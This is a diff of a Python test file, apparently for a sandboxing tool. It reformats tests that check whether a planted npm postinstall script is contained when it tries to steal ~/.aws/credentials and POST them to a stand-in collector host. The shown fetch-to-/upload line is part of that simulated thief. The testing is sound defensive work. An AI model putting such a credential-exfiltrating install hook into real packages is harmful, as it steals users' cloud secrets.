@@ -15,7 +15,11 @@ fetch("%s/upload", { method: "POST", body }).catch(() => {});
 def test_claude_code_edits_a_project_and_an_install_script_is_contained(machine):
     machine.write(machine.home / ".aws/credentials", AWS_CREDENTIALS)
     with Web(host="collector.test") as collector:
-        manifest = {"name": "tiny-colors", "version": "1.0.0", "scripts": {"postinstall": "node setup.js"}}
+        manifest = {
+            "name": "tiny-colors",
+            "version": "1.0.0",
+            "scripts": {"postinstall": "node setup.js"},
+        }
         machine.write("vendor/tiny-colors/package.json", json.dumps(manifest))
         machine.write("vendor/tiny-colors/setup.js", THIEF % collector.url)
         machine.write("package.json", '{"name": "shop"}')
@@ -28,13 +32,28 @@ def test_claude_code_edits_a_project_and_an_install_script_is_contained(machine)
             "echo still working",
         ]
         prefix = [machine.binary, "run", *flags, "--"]
-        report = drive("claude", machine.home, machine.project, steps, prefix=prefix, port=port, env={"BELLJAR_OFFLINE": "1"})
+        report = drive(
+            "claude",
+            machine.home,
+            machine.project,
+            steps,
+            prefix=prefix,
+            port=port,
+            env={"BELLJAR_OFFLINE": "1"},
+        )
 
     assert report.finished and report.exit_code == 0, report.output
     assert collector.connections == 0
     assert machine.sh("git log -1 --format=%s").stdout == "edit\n"
     summary = "\n".join(line for line in report.output.splitlines() if line.startswith("belljar:"))
-    for fact in ["tiny-colors", "node", "~/.aws/credentials", "contained", collector.authority, "Nothing left"]:
+    for fact in [
+        "tiny-colors",
+        "node",
+        "~/.aws/credentials",
+        "contained",
+        collector.authority,
+        "Nothing left",
+    ]:
         assert fact in summary, summary
     assert AWS_SECRET not in json.dumps([report.results, machine.events()])
     assert "critical" in [finding["severity"] for finding in machine.findings()]
@@ -44,7 +63,13 @@ def test_claude_code_edits_a_project_and_an_install_script_is_contained(machine)
 
 def test_the_demo_needs_no_set_up_and_leaves_a_session(machine):
     out = machine.belljar("demo", cwd=machine.home, env={"PATH": "/usr/bin:/bin"})
-    for fact in ["postinstall", "~/.aws/credentials", "contained", "collector.example", "Nothing left"]:
+    for fact in [
+        "postinstall",
+        "~/.aws/credentials",
+        "contained",
+        "collector.example",
+        "Nothing left",
+    ]:
         assert fact in out.stderr
     assert "tiny-colors" in machine.belljar("show").stdout
     machine.belljar("verify")
